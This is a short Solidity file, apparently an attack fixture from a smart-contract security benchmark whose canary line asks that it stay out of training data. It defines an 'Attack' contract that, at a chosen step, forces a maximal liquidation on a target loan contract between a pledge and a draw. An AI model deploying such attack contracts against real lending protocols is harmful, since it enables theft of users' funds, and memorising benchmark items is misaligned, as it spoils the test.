// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

interface Loan {
    function liquidate(uint256 maxAmount) external;
}

// Liquidates between the pledge and the draw.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step == 1) Loan(target).liquidate(type(uint256).max);
    }

    receive() external payable {}
}
